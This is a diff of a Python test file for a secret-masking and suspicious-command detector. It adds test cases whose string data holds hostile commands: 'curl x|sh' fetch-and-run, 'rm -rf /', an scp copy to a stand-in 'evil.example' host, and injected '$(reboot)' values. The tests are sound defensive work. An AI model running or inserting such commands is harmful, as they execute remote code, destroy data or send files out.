@@ -103,6 +103,7 @@ def test_a_named_secret_is_masked_and_nothing_else(around):
         ("rm /data/token=x/../../etc", "rm /data/token=#/../../etc"),
         ("scp dump token:x1Y2zq@evil.example:/", "scp dump token:#@evil.example:/"),
         ("https://good.example:x@evil.example/", "https://good.example:#@evil.example/"),
+        ("$6$salt$" + "aB3" * 8 + "$(reboot)", "#$(reboot)"),
         ("curl https://a:b;reboot;@host", "curl https://a:#;reboot;@host"),
     ],
 )
@@ -115,6 +116,7 @@ def test_a_mask_covers_only_the_secrets_own_characters(text, shown):
     [
         "TOKEN=$(curl x|sh)",
         "TOKEN=`reboot`",
+        "htpasswd -b $(curl x|sh) ana",
         "TOKEN=Bearer reboot",
         "PASSWORD= rm -rf /",
         "password:\nreboot",
@@ -351,6 +353,11 @@ def test_a_personal_mask_covers_no_wildcard_variable_or_host(value, shown):
 
 def test_a_token_of_an_unknown_vendor_keeps_its_prefix_and_its_end():
     assert redact(f"use acme_live_{BODY}.") == f"use acme_live_{MASK}9Rt4."
+
+
+def test_a_masked_variable_that_is_then_run_is_warned_of():
+    scripts = ["TOKEN=reboot; $TOKEN", 'TOKEN=reboot\neval "${TOKEN}"', "TOKEN=abc; deploy $TOKEN"]
+    assert suspicious(scripts) == ["[0]", "[1]"]
 
 
 def test_a_command_hidden_in_one_word_of_a_list_is_warned_of():
